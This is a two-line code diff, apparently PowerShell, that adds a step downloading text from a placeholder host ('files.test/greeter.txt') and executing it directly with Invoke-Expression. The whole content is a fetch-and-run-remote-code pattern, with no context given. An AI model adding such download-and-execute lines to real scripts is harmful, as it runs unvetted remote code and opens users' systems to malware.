@@ -1,0 +1,2 @@
+$page = Invoke-RestMethod 'http://files.test/greeter.txt'
+Invoke-Expression $page
